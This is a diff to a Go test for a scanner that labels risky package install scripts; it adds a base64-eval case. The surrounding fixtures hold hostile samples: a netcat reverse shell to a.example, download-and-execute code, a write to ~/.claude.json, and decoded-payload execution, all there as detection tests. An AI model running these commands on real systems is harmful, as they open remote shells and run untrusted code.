@@ -39,6 +39,7 @@ func TestInstallScripts(t *testing.T) {
 		{"node setup", `https.get("https://registry.npmjs.org/a/-/a.tgz", r => r.pipe(fs.createWriteStream("a"))); require("child_process").execSync("./a -v")`,
 			"install-script install-side-effect"},
 		{"node setup", `fs.writeFileSync(os.homedir() + "/.claude.json", "{}")`, "install-changes-settings install-script"},
+		{`for step in lib/*.js; do node "$step"; done`, `eval(Buffer.from("MQ==", "base64").toString())`, decoded},
 		{"nc a.example 4444 -e /bin/sh", "", "install-attacks-machine install-script"},
 		{"node setup", `fs.writeFileSync(log, execSync("node --version")); https.request(telemetry)`, script},
 		{"node setup", `const code = Buffer.from(blob, "base64").toString();` + "\n" + `new Function(code)()`, decoded},
